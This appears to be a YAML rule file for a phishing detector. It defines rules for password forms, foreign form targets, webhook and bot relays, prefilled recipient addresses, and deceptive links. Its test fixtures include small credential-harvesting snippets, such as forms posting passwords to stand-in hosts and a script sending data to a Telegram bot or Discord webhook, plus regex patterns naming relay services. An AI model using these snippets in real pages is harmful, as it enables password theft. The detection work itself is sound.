# Pages that collect credentials, and links that mislead.

- id: phish.password-form
  severity: info
  mail: raise
  summary: The page asks for a password.
  description: A password field, or a text field that the page's own CSS masks like one.
  advice: Never type a password into a saved or attached page.
  benign: Any saved login page.
  triggers:
    - fact: password_form
      match: {target: {empty: false}}
      message: A password is submitted to {target}.
    - fact: password_form
      match: {target: {empty: true}}
      message: The page has a password field, and names no address to submit it to.
  tests:
    hit:
      - {type: text/html, body: '<form action="/login"><input type=password></form>', severity: info}
      - {type: text/html, body: '<p><INPUT TYPE="Pass&#119;ord">', profile: mail, severity: low}
      - {type: text/html, body: '<p><input style="-webkit-text-security: disc">'}
      - {type: text/html, body: '<input class="a b"><style>form .b { -webkit-text-security: disc }</style>'}
    miss:
      - {type: text/html, body: '<form><input name=password><input type=hidden></form>'}
      - {type: text/html, body: '<style>.b { -webkit-text-security: disc }</style><input class=a>'}
      - {type: text/html, body: '<p><input style="-webkit-text-security: none">'}

- id: phish.foreign-action
  severity: medium
  summary: A password is sent to another site than the page claims to be from.
  description: >
    The form submits to another registrable domain than the page's own, or the page is an attachment
    with no origin and submits anywhere remote. It is high for an IP address or a mail address.
  advice: Do not use the form. If a password was typed into it, change that password.
  benign: Sibling subdomains; the sign-on providers of the list `sign-on-hosts`.
  triggers:
    - fact: password_form
      match: {remote: true, same_site: false, origin: {empty: false}, not: {host: {list: sign-on-hosts}}}
      message: A page that claims to be from {origin} sends a password to {target}.
    - fact: password_form
      match: {remote: true, attached: true, origin: {empty: true}, not: {host: {list: sign-on-hosts}}}
      message: A page with no origin sends a password to {target}.
    - fact: password_form
      match: {scheme: mailto, remote: false}
      message: A password is mailed to {target}.
  adjust:
    - {when: {any: [{ip: true}, {scheme: mailto}]}, severity: high}
  tests:
    hit:
      - type: text/html
        location: https://example.com/login
        body: '<form action="https://a.invalid/"><input type=password></form>'
        severity: medium
      - type: text/html
        filename: invoice.html
        profile: mail
        body: '<input type=password form=a><form id=a action="https://a.invalid/"></form>'
        severity: medium
      - type: text/html
        location: https://example.com/login
        body: '<form action="/a"><input type=password><button formaction="//a.invalid/"></button></form>'
      - type: text/html
        location: https://example.com/login
        body: '<base href="https://a.invalid/"><form action="a"><input type=password></form>'
      - {type: text/html, body: '<form action="http://192.0.2.1/"><input type=password>', severity: high}
      - {type: text/html, body: '<form action="mailto:a@a.invalid"><input type=password>', severity: high}
    miss:
      - type: text/html
        location: https://www.example.com/
        body: '<form action="https://login.example.com/"><input type=password></form>'
      - type: text/html
        location: https://example.com/
        body: '<form action="https://login.microsoftonline.com/a"><input type=password></form>'
      - type: text/html
        location: https://example.com/
        body: '<form action="https://a.invalid/"><input name=q></form><form><input type=password></form>'
      - {type: text/html, location: 'http://192.0.2.1/', body: '<form action="a"><input type=password>'}

- id: phish.exfil-endpoint
  severity: high
  summary: A page with a password field sends data to a chat bot, webhook or form relay.
  description: These services let a page collect input with no server of its own. No real login does so.
  advice: Do not use the form. If a password was typed into it, change that password.
  benign: A contact form with no password; API documentation.
  triggers:
    - fact: password_form
      match:
        same_site: false
        any:
          - host: {list: relay-services}
          - domain: {list: relay-services}
          - target: {regex: &relay-paths '(?i)^(?:https?:)?//(?:(?:\w+\.)?discord(?:app)?\.com/api/(?:v\d+/)?webhooks|script\.google\.com/macros/|docs\.google\.com/forms/.*formResponse)'}
      message: A password is submitted to {target}.
    - fact: url
      match:
        element: script
        any:
          - host: {list: relay-services}
          - domain: {list: relay-services}
          - url: {regex: *relay-paths}
        not: {domain: {same_as: origin}}
      requires:
        - {fact: password_form, scope: message}
      message: A script beside a password field names {url}.
  tests:
    hit:
      - {type: text/html, body: '<form action="https://formspree.io/f/0"><input type=password>', severity: high}
      - type: text/html
        body: '<input type=password><script>fetch("https://api.telegram.org/bot" + a + "/sendMessage")</script>'
      - type: text/html
        body: '<input type=password><script>var a = "https://discord.com/api/webhooks/0/0"</script>'
    miss:
      - {type: text/html, body: '<form action="https://formspree.io/f/0"><input name=email></form>'}
      - type: text/html
        body: '<input type=password><a href="https://api.telegram.org/">API</a><pre>https://hooks.slack.com/</pre>'
      - {type: text/html, body: '<input type=password><script>var a = "https://discord.com/invite/a"</script>'}

- id: phish.prefilled-recipient
  severity: medium
  summary: An attached login or redirect page holds the recipient's own address.
  message: The page holds the recipient's address {address} ({encoding}).
  description: Phishing kits put the address into the page, so that the login looks already begun.
  advice: Do not open the attachment. If a password was typed into it, change that password.
  benign: Unsubscribe links; statements that show the address.
  triggers:
    - {fact: recipient, requires: [{fact: password_form}]}
    - {fact: recipient, requires: [{fact: refresh, match: {remote: true, self: false}}], unless: [{fact: password_form}]}
    - fact: recipient
      requires: [{fact: script_api, match: {effect: navigate, automatic: true}}, {fact: page, match: {text_length: {lt: 300}}}]
      unless: [{fact: password_form}]
  tests:
    hit:
      - raw: |
          To: Ann <ann@example.com>
          Content-Type: text/html; name=a.html

          <input value="Ann@example.com"><input type=password>
        severity: medium
      - raw: |
          To: ann@example.com
          Content-Type: text/html; name=a.html

          <meta http-equiv=refresh content="0;url=https://a.invalid/#YW5uQGV4YW1wbGUuY29t">
      - raw: |
          To: ann@example.com
          Content-Type: text/html; name=a.html

          <script>location.href = "https://a.invalid/?a=ann%40example.com"</script>
    miss:
      - raw: |
          To: ann@example.com
          Content-Type: text/html; name=statement.html

          <p>Statement for ann@example.com <a href="https://example.com/stop?ann@example.com">Stop</a>
          <script>var a</script>
      - raw: |
          To: ann@example.com
          Content-Type: text/html; name=a.html

          <input value="joann@example.com"><input type=password>

- id: phish.link-text-mismatch
  severity: low
  summary: A link's text shows one site while the link leads to another.
  message: A link that reads "{link_text}" leads to {host}.
  description: Known link-protection wrappers are removed first. Click trackers cannot be, so this is low.
  advice: Go by the real target, not by the text.
  benign: Click trackers and link-protection rewriters, which are very common.
  refs: [CWE-451]
  fact: url
  match: {text_mismatch: true}
  tests:
    hit:
      - {type: text/html, body: '<a href="https://a.invalid/">https://www.<b>example</b>.com/</a>', severity: low}
    miss:
      - {type: text/html, body: '<a href="https://login.example.com/">www.example.com</a>'}
      - {type: text/html, body: '<a href="https://a.invalid/">Read more</a> at www.example.com'}
      - {type: text/html, body: '<a href="https://click.example.net/1">example.com</a>', at_most: low}

- id: phish.deceptive-host
  severity: medium
  summary: A URL disguises the host that it leads to.
  description: >
    A user name made to look like a host, an address in decimal, octal or hex, or a label that mixes
    scripts. Strings that a script does not use as a target are left out, since libraries test their
    URL parsers with such. In plain text it is low: the URL may be quoted, and nothing marks its end.
  advice: Do not follow the link. The message gives the real host.
  benign: Names in one script, or in a usual mix such as Japanese; dotted private addresses.
  refs: [CWE-451]
  triggers:
    - fact: url
      match:
        target_scheme: [http, https]
        user: {regex: '(?i)^www\d?\.|\.(?:com|net|org|gov|edu|info|biz|example|invalid|co\.[a-z]{2})(?![a-z0-9])|^[^:]*\.(?:de|fr|uk|ru|cn|jp|br|it|nl|pl|es|io|ca|au|ch)$'}
        not: {attribute: literal}
      message: A URL that starts like "{user}" leads to {host}.
    - fact: url
      match: {disguised_ip: true, not: {any: [{attribute: literal}, {host: {prefix: '0.'}}]}}
      message: A URL disguises the address {host}.
    - fact: url
      match: {mixed_script: true, not: {attribute: literal}}
      message: The host {host} mixes scripts within a label.
  adjust:
    - {when: {role: text}, severity: low}
    - {when: {disguised_ip: true, raw: {regex: '\Ahttps?://(?:192\.168|10\.\d+)\.\d+\.\d+(?:[/:]|\z)'}}, severity: low}
  tests:
    hit:
      - {type: text/html, body: '<a href="https://www.example.com@a.invalid/">a</a>', severity: medium}
      - {type: text/html, body: '<a href="http://3221225985/">a</a>'}
      - {type: text/html, body: '<a href="http://0xc0.0.02.1/">a</a>'}
      - {type: text/html, body: '<a href="https://ex&#x430;mple.invalid/">a</a>'}
    miss:
      - {type: text/html, body: '<a href="https://&#x43f;&#x440;&#x438;&#x43c;&#x435;&#x440;.invalid/">a</a>'}
      - {type: text/html, body: '<a href="https://&#x65e5;&#x672c;&#x306e;web.invalid/">a</a>'}
      - {type: text/html, body: '<a href="http://192.168.0.1/">a</a>'}
      - {type: text/html, body: '<a href="https://ann.lee@example.com/">a</a>'}
      - {type: text/html, body: '<a href="http://192.168.001.010/">a</a>', at_most: low}
      - {type: text/plain, body: 'See http://www.example.com,ann@example.com or http://192.168.1 here', at_most: low}
      - {type: text/plain, body: 'The link in the attack was http://3221225985/.', at_most: low}
